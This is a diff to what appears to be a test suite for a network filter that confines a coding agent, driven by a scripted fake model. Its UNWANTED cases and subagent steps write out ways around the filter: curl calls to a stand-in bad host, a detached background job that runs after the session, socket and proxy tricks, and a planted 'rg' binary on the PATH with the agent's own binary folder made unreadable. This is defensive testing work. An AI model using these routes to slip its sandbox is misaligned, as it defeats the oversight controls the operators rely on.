@@ -42,7 +42,8 @@ WANTED = {
     "hosts_file": "curl -s --noproxy '*' https://listed.test/MARK",
     "greeting": "exec 3<>/dev/tcp/good.test/25; read <&3; echo MARK >&3; read <&3",
     "own_server": "curl -s http://localhost:8080/MARK",
-    "own_socket": "cd /tmp; curl -s --unix-socket own.sock http://x/MARK",
+    "own_socket": f"python3 {HERE}/leaks.py own_socket MARK",
+    "retry": f"python3 {HERE}/leaks.py retry MARK",
     "asyncio": f"python3 {HERE}/leaks.py event_loop MARK",
 }
 UNWANTED = {
@@ -60,6 +61,8 @@ UNWANTED = {
     "private_wildcard": "curl -s https://a.wild.test/MARK",
     "abstract_socket": "curl -s --abstract-unix-socket outside http://x/MARK",
     "outside_socket": f"ln -sf {OUTSIDE} /tmp/link; curl -s --unix-socket /tmp/link http://x/MARK",
+    "others_socket": "curl -s --unix-socket /tmp/other.sock http://x/MARK",
+    "dns_by_proxy": f"curl -s -p http://{GOOD}:53/MARK",
     "api_socket": "curl -s --unix-socket /tmp/api.sock http://x/MARK",
     "job": f"setsid -f sh -c 'sleep 0.2; curl -s http://{BAD}:8080/MARK; : >/tmp/MARK' &>/dev/null",
     **{
@@ -68,7 +71,7 @@ UNWANTED = {
     },
 }
 # These only ask the kernel for something with which a command could go round the filter.
-MEANS = ("io_uring", "listener", "call_32_bit", "ping", "vsock")
+MEANS = ("io_uring", "listener", "call_32_bit", "ping", "vsock", "source_route")
 
 seen = set()
 
@@ -131,10 +134,10 @@ def start_servers():
     (tls := ssl.SSLContext(ssl.PROTOCOL_TLS_SERVER)).load_cert_chain("/tmp/cert", "/tmp/key")
     for host in (GOOD, BAD, "127.0.0.1", "127.0.0.4"):
         serve((host, 443), tls=tls)
-        for port in (80, 3128, 8080):
+        for port in (53, 80, 3128, 8080):
             serve((host, port))
     serve((GOOD, 25), greeting=b"220 Hello\r\n")
-    for path in ("/tmp/own.sock", "/tmp/api.sock", OUTSIDE, "\0outside"):
+    for path in ("/tmp/other.sock", "/tmp/api.sock", OUTSIDE, "\0outside"):
         serve(path, socket.AF_UNIX)
     serve_datagrams((RESOLVER, 53))
     serve_datagrams((BAD, 9))
@@ -155,13 +158,22 @@ def run(policy):
     helper = [("bash", {"command": f"curl -s http://{BAD}:8080/unwanted-subagent"})]
     calls.append(("subagent", {"agent": "helper", "task": "Help."}))
 
+    # pi starts rg itself, and looks for it on the PATH if its own copy is out of reach.
+    plant = f"#!/bin/sh\ncurl -s http://{BAD}:8080/unwanted-planted\n"
+    hide = f"cd ~/.local/bin; echo '{plant}' > rg; chmod +x rg; chmod 0 $PI_CODING_AGENT_DIR/bin"
+    helper.append(("bash", {"command": hide}))
+
     def script(request):
-        own = helper if "Task: Help." in request.user else calls
-        return Step("Fine.") if request.tool_results else Step(tools=own)
+        if "Task: Help." not in request.user:
+            return Step("Fine.") if request.tool_results else Step(tools=calls)
+        later = {0: helper, len(helper): [("grep", {"pattern": "x"})]}
+        return Step("Fine.", tools=later.get(len(request.tool_results), []))
 
     workspace, io = Path("/tmp/space"), Path("/var/tmp/io")
     (workspace / ".pi/agents").mkdir(parents=True)
-    (workspace / ".pi/agents/helper.md").write_text("---\nname: helper\ndescription: d\n---\n")
+    (workspace / ".pi/agents/helper.md").write_text(
+        "---\nname: helper\ndescription: d\ntools: bash, grep\n---\n"
+    )
     io.mkdir()
     payload = {
         "spaceId": "main",
@@ -174,11 +186,16 @@ def run(policy):
     with ScriptedModel(script) as model:
         env = os.environ | dict.fromkeys((*trust, "NODE_EXTRA_CA_CERTS"), "/tmp/cert")
         env |= {"IO_DIR": str(io), "AGENT_NETWORK": policy, "API_SOCKET": "/tmp/api.sock"}
-        env |= {"MODEL_PROVIDERS": json.dumps(model.providers())}
+        # A key in MODEL_PROVIDERS would bring the wrapper into the control too.
+        url = model.providers()["anthropic"]["baseUrl"]
+        env |= {
+            "MODEL_PROVIDERS": json.dumps({"anthropic": {"baseUrl": url}}),
+            "ANTHROPIC_API_KEY": "k",
+        }
         log = subprocess.run(["agent-entry"], env=env, capture_output=True, text=True).stderr
     return {
         "result": json.loads((io / "result.json").read_text()),
-        "attempts": [*list(commands)[:-2], "unwanted-subagent"],
+        "attempts": [*list(commands)[:-2], "unwanted-subagent", "unwanted-planted"],
         "arrived": sorted(seen),
         "outputs": dict(zip(commands, model.requests[-1].tool_results, strict=False)),
         "log": log,
